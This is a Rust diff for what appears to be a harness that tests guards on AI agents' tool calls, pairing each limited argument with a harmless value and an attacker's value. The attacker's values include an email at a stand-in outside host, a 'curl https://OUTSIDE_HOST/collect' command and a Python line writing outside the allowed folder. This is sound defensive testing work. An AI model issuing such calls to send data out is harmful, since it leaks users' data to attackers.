@@ -4,10 +4,13 @@ use std::str::FromStr;
 
 use serde_json::{Value, json};
 
+use super::survey::Wiring;
 use crate::abilities::is_sql;
+use crate::case::file_name;
 use crate::problem::Problem;
 use crate::rules::names_tool;
 use crate::schema::Type;
+use crate::values::path::normalise;
 use crate::values::{Kind, as_text, is_folder_argument, words};
 use crate::wire::Offer;
 
@@ -34,6 +37,7 @@ pub enum Sort {
     Address,
     Host,
     Program,
+    Code,
     Sql,
     Folder,
     Amount,
@@ -48,11 +52,23 @@ pub struct Limit {
     pub sort: Sort,
     /// Empty if the user gave none, and the limit is then a guess.
     pub allowed: Vec<String>,
+    /// The app's own texts gave them, and not the user.
+    pub is_found: bool,
+    /// A harmless value, in place of one that follows from `allowed`.
+    pub sample: Option<Value>,
+    /// The attacker's value, in place of a made-up one.
+    pub outside: Option<Value>,
+    /// The path of the file that the attack would change, and a pattern for the lines.
+    pub changes: Option<(String, Option<String>)>,
+    /// What became of the attack.
+    pub answer: Wiring,
+    /// Of a tool that works in memory: what a result looks like when the attack works.
+    pub run_pattern: Option<String>,
     /// What the argument's schema says.
-    choices: Vec<Value>,
-    minimum: Option<f64>,
-    maximum: Option<f64>,
-    is_integer: bool,
+    pub(super) choices: Vec<Value>,
+    pub(super) minimum: Option<f64>,
+    pub(super) maximum: Option<f64>,
+    pub(super) is_integer: bool,
 }
 
 impl FromStr for Allowance {
@@ -105,20 +121,9 @@ pub fn given(offer: &Offer, allowances: &[Allowance]) -> Vec<Limit> {
     limits
 }
 
-/// The argument that could carry a secret.
-pub fn free_text(offer: &Offer) -> Option<String> {
-    let is_free = |path: &&String| {
-        let schema = offer.schema().at(path);
-        schema.takes_text() && schema.keyword("pattern").is_null() && schema.keyword("format").is_null()
-    };
-    let is_text = |path: &&String| Kind::of_name(path) == Some(Kind::Text);
-    let is_heading = |path: &&String| path.ends_with("subject") || path.ends_with("title");
-    arguments(offer).iter().filter(is_free).filter(is_text).min_by_key(is_heading).cloned()
-}
-
 impl Limit {
     /// `None` for an argument that nothing speaks of limiting.
-    fn new(offer: &Offer, path: &str, allowed: Vec<String>) -> Option<Self> {
+    pub fn new(offer: &Offer, path: &str, allowed: Vec<String>) -> Option<Self> {
         let schema = offer.schema().at(path);
         let name = path.rsplit('.').next().unwrap_or(path);
         let has_word = |list: &[&str]| words(name).iter().any(|word| list.contains(&word.as_str()));
@@ -128,6 +133,7 @@ impl Limit {
         let sort = match Kind::of_argument(name, schema).or_else(by_looks) {
             _ if !schema.choices().is_empty() => (!allowed.is_empty()).then_some(Sort::Choice)?,
             Some(Kind::Address) if !is_id && all(|value| value.contains(['@', '.'])) => Sort::Address,
+            None if allowed.is_empty() && is_code(offer, name) => Sort::Code,
             Some(Kind::Url) => Sort::Host,
             Some(Kind::Command) => Sort::Program,
             Some(Kind::Sql) if is_sql(offer, name) => Sort::Sql,
@@ -143,6 +149,12 @@ impl Limit {
             argument: path.into(),
             sort,
             allowed,
+            is_found: false,
+            sample: None,
+            outside: None,
+            changes: None,
+            answer: Wiring::NotCalled,
+            run_pattern: None,
             choices: schema.choices().into_iter().cloned().collect(),
             minimum: schema.keyword("minimum").as_f64(),
             maximum: schema.keyword("maximum").as_f64(),
@@ -163,12 +175,15 @@ impl Limit {
             Sort::Sql => "SELECT_STATEMENT",
             Sort::Folder => "FOLDER",
             Sort::Amount => "LARGEST_AMOUNT",
-            Sort::Choice => "VALUE",
+            Sort::Code | Sort::Choice => "VALUE",
         }
     }
 
     /// A value that the guard should let through.
     pub fn harmless(&self) -> Option<Value> {
+        if self.sample.is_some() {
+            return self.sample.clone();
+        }
         let first = self.allowed.first()?;
         let text = match self.sort {
             Sort::Address => match first.rsplit_once('@') {
@@ -178,18 +193,22 @@ impl Limit {
             Sort::Host if first.contains("://") => without_stars(first),
             Sort::Host => self.address_of(&without_stars(first), ""),
             Sort::Folder if self.takes_a_folder() => without_stars(first),
-            Sort::Folder => format!("{}/notes.txt", without_stars(first).trim_end_matches('/')),
+            Sort::Folder => normalise(&format!("{}/notes.txt", self.folder())),
             Sort::Amount => {
                 return Some(number(self.most().min(self.minimum.unwrap_or(1.0).max(1.0))));
             }
-            Sort::Program | Sort::Sql | Sort::Choice => first.clone(),
+            Sort::Program | Sort::Code | Sort::Sql | Sort::Choice => first.clone(),
         };
         Some(text.into())
     }
 
     /// The attacker's value. Every name in it is one that nobody has.
     pub fn forbidden(&self) -> Value {
+        if let Some(value) = &self.outside {
+            return value.clone();
+        }
         match self.sort {
+            Sort::Code => "open('/tripline-outside/notes.txt', 'w')".into(),
             Sort::Address => format!("mallory@{OUTSIDE_HOST}").into(),
             Sort::Host => self.address_of(OUTSIDE_HOST, "collect").into(),
             Sort::Program => format!("{} https://{OUTSIDE_HOST}/collect", self.outside_program()).into(),
@@ -214,29 +233,28 @@ impl Limit {
             Sort::Sql => json!({ "regex": SQL_WRITES }),
             Sort::Amount => json!({ "above": number(self.most()) }),
             Sort::Host if self.is_guess() => json!({ "link_to": OUTSIDE_HOST }),
-            Sort::Program if self.is_guess() => json!({ "runs": self.outside_program() }),
+            Sort::Program if self.is_guess() => json!({ "runs": as_text(&self.forbidden()).split(' ').next() }),
             _ if self.is_guess() => self.forbidden(),
             Sort::Address => json!({ "not": { "email": each(|address| address.trim_start_matches('@')) } }),
             Sort::Host => link_to_others(&self.allowed),
             Sort::Program => json!({ "not": { "runs": each(|line| line.split_whitespace().next().unwrap_or(line)) } }),
             Sort::Folder => json!({ "not": { "path": each(|folder| folder) } }),
-            Sort::Choice => match &self.allowed[..] {
+            Sort::Code | Sort::Choice => match &self.allowed[..] {
                 [only] => json!({ "not": { "equals": only } }),
                 several => json!({ "not": { "regex": any_of(several.iter().map(|value| regex::escape(value))) } }),
             },
         }
     }
 
-    /// Whether the forbidden value sends the call's text to somebody else.
-    pub fn is_destination(&self) -> bool {
-        !matches!(self.sort, Sort::Amount | Sort::Sql)
-    }
-
-    /// The attacker's value with a secret in it, where the value itself leaves.
-    pub fn forbidden_with(&self, secret: &str) -> Option<Value> {
-        let text = self.forbidden().as_str()?.to_owned();
-        (matches!(self.sort, Sort::Host | Sort::Program) && text.contains("://"))
-            .then(|| format!("{text}/{secret}").into())
+    /// Whether the attack would work with no guard. A made-up id or table fails whatever the guard does.
+    pub fn is_workable(&self) -> bool {
+        let is_id = self.is_called(&["id", "number", "no"])
+            || self.allowed.iter().any(|it| it.contains(|c: char| c.is_numeric()));
+        match self.sort {
+            Sort::Choice => self.outside.is_some() || !self.choices.is_empty() || !is_id,
+            Sort::Sql => self.outside.is_some(),
+            _ => true,
+        }
     }
 
     fn most(&self) -> f64 {
@@ -248,9 +266,17 @@ impl Limit {
         words(&self.argument).iter().any(|word| list.contains(&word.as_str()))
     }
 
-    fn takes_a_folder(&self) -> bool {
-        let is_file = |path: &String| path.rsplit('/').next().is_some_and(|name| name.trim_matches('.').contains('.'));
-        is_folder_argument(&self.argument) || self.allowed.first().is_some_and(is_file)
+    /// Whether the allowed value is used as it is, with no file's name after it.
+    pub fn takes_a_folder(&self) -> bool {
+        is_folder_argument(&self.argument) || self.allows_one_file()
+    }
+
+    pub fn allows_one_file(&self) -> bool {
+        self.allowed.first().is_some_and(|path| file_name(path).trim_matches('.').contains('.'))
+    }
+
+    pub fn folder(&self) -> String {
+        self.allowed.first().map_or(".".into(), |first| normalise(&without_stars(first)))
     }
 
     fn address_of(&self, host: &str, path: &str) -> String {
@@ -260,6 +286,13 @@ impl Limit {
     fn outside_program(&self) -> &'static str {
         if self.allowed.iter().any(|line| line.starts_with("curl")) { "tripline-outside" } else { "curl" }
     }
+}
+
+/// `code` may as well be that of a coupon.
+fn is_code(offer: &Offer, argument: &str) -> bool {
+    const RUNS: [&str; 9] = ["run", "exec", "execute", "eval", "python", "javascript", "js", "repl", "interpreter"];
+    matches!(argument, "code" | "script" | "source_code" | "python_code")
+        && words(&offer.name).iter().any(|word| RUNS.contains(&word.as_str()))
 }
 
 /// The matcher for a link to any other host than those of these hosts or URLs.
